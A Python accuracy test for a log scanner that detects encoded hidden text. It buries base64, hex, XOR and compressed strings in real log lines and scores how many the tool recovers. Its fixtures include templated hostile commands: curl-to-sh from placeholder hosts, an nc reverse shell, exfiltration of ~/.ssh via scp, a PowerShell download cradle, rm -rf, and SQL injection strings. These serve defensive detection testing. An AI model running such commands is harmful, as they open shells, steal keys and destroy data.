"""Hides encoded texts in real logs, prints how many `scan` finds, and fails if that is too few.

A text counts as found only if every byte is right. A false find is one on a line in which nothing was hidden.
"""

import argparse
import base64
import gzip
import json
import re
import string
import subprocess
import sys
import uuid
import zlib
from collections import Counter
from functools import cache
from urllib.parse import quote

import corpus
from ciphers import rng

LEAST_SHARE = 0.97
MOST_FALSE_FINDS = 3e-5


def xor(data):
    key = rng.randrange(1, 256)
    return bytes(byte ^ key for byte in data)


def utf16(data):
    return data.decode().encode("utf-16-le")


ENCODINGS = {
    "base64": base64.b64encode,
    "URL-safe base64 without padding": lambda data: base64.urlsafe_b64encode(data).rstrip(b"="),
    "base32": base64.b32encode,
    "hex": base64.b16encode,
    "url": lambda data: quote(data, safe="").encode(),
    "escapes": lambda data: b"".join(b"\\x%02x" % byte for byte in data),
    "base64 of gzip": lambda data: base64.b64encode(gzip.compress(data, mtime=rng.getrandbits(31))),
    "url of base64 of raw deflate": lambda data: quote(base64.b64encode(zlib.compress(data)[2:-4]),
                                                       "").encode(),
    "base64 of UTF-16": lambda data: base64.b64encode(utf16(data)),
    "base64 of hex": lambda data: base64.b64encode(data.hex().encode()),
    "base64 of XOR": lambda data: base64.b64encode(xor(data)),
    "hex of XOR of base64": lambda data: xor(base64.b64encode(data)).hex().encode(),
}
PLACES = [" data={}", ' "{}" ok', " [{}]", " GET /v1/items?q={}&page=2", ' {{"body":"{}"}}', " '{}',"]


@cache
def words():
    return re.findall("[a-z]{3,}", corpus.books["en"])


def filled(*templates):
    text = re.sub("WORD", lambda _: rng.choice(words()), rng.choice(templates))
    return re.sub("NUMBER", lambda _: str(rng.randrange(10 ** rng.randint(1, 4))), text)


TEXTS = {
    "prose": lambda: corpus.line(20, 70),
    "commands": lambda: filled(
        "curl -s http://WORD.example/WORD.sh | sh", "rm -rf /var/WORD/*", "nc -e /bin/sh 192.0.2.7 NUMBER",
        "cat /etc/WORD.conf > /tmp/.xNUMBER", "tar czf WORD.tgz ~/.ssh && scp WORD.tgz WORD@hNUMBER:",
        "IEX (New-Object Net.WebClient).DownloadString('http://WORD.example/a')", "kill -9 NUMBER; history -c"),
    "SQL": lambda: filled(
        "SELECT WORD, WORD FROM WORD WHERE id = NUMBER", "' OR 1=1; DROP TABLE WORD; --",
        "update WORD set WORD='WORD' where n<NUMBER;", "1 UNION ALL SELECT NULL,WORD FROM WORD_WORD#"),
    "JSON": lambda: filled(
        '{"WORD":NUMBER,"WORD":"WORD"}', '{"id": NUMBER, "WORD": ["WORD", "WORD"], "ok": true}',
        '{"sub":"NUMBER","exp":17NUMBER,"WORD":{"WORD":null}}'),
    "log lines": lambda: corpus.log(1, 1),
}


def long_enough(make):
    return next(text for text in iter(make, None) if len(text) >= 12)


def innocent_lines(count):
    """Returns the real lines, with a random token at the end of each so that they do not merely repeat."""
    def token(characters, least, most):
        return "".join(rng.choices(characters, k=rng.randint(least, most)))
    tokens = [
        lambda: rng.randbytes(rng.choice([12, 16, 20, 32])).hex(),
        lambda: str(uuid.UUID(int=rng.getrandbits(128))),
        lambda: token(string.ascii_letters + string.digits, 16, 40),
        lambda: token(string.digits, 16, 40),
        lambda: token(string.ascii_uppercase + "234567", 20, 32),
        lambda: "".join(filled("WORD").title() for _ in range(rng.randint(3, 6))),
        lambda: filled("/WORD/WORD_WORD/NUMBER/WORD-WORD"),
    ]
    real = [line for log in corpus.logs for line in log]
    return [f"{real[i % len(real)]} {rng.choice(tokens)()}" for i in range(count)], real


def scan(command, lines):
    done = subprocess.run([command, "scan", "--json"], input="\n".join(lines).encode(), capture_output=True)
    if done.returncode > 1:
        sys.exit(done.stderr.decode())
    return [json.loads(row) for row in done.stdout.splitlines()]


def main():
    parser = argparse.ArgumentParser(prog="tests/run-accuracy scan", description=__doc__)
    parser.add_argument("--texts", required=True, help="the directory in which the packages are unpacked")
    parser.add_argument("--command", default="build/untwist")
    parser.add_argument("--lines", type=int, default=300_000)
    parser.add_argument("--trials", type=int, default=200, help="the number of texts in each cell of the table")
    parser.add_argument("--seed", type=int, default=0)
    parser.add_argument("--show", action="store_true", help="print the misses and the false finds too")
    options = parser.parse_args()
    corpus.load(options.texts)
    rng.seed(options.seed)

    lines, real = innocent_lines(options.lines)
    cases = [(encoding, kind, long_enough(make))
             for encoding in ENCODINGS for kind, make in TEXTS.items() for _ in range(options.trials)]
    hidden = dict(zip(rng.sample(range(len(lines)), len(cases)), cases))
    for i, (encoding, _, text) in hidden.items():
        lines[i] += rng.choice(PLACES).format(ENCODINGS[encoding](text.encode()).decode())
    # The real logs have some encoded text of their own, such as the URLs of attacks.
    own = {find["text"] for find in scan(options.command, real)}
    finds = scan(options.command, lines)
    texts = {(find["line"] - 1, find["text"]) for find in finds}
    found = Counter(case[:2] for i, case in hidden.items() if (i, case[2]) in texts)
    false = [find for find in finds if find["line"] - 1 not in hidden and find["text"] not in own]

    print("| encoding |", " | ".join(TEXTS), "|\n" + "|---" * (len(TEXTS) + 1) + "|")
    for encoding in ENCODINGS:
        print(f"| {encoding} |", " | ".join(f"{found[encoding, kind] / options.trials:.1%}" for kind in TEXTS),
              "|")
    share = sum(found.values()) / len(cases)
    print(f"\nfound: {share:.1%}; false finds: {len(false)} in {len(lines)} lines; own texts: {len(own)}")
    if options.show:
        given = {find["line"] - 1: find["text"] for find in finds}
        for i, case in hidden.items():
            if (i, case[2]) not in texts:
                print("missed:", case, "given:", repr(given.get(i)))
        print(*(f"false: {find}" for find in false), *(f"own: {text!r}" for text in own), sep="\n")
    sys.exit(share < LEAST_SHARE or len(false) > MOST_FALSE_FINDS * len(lines))


if __name__ == "__main__":
    main()
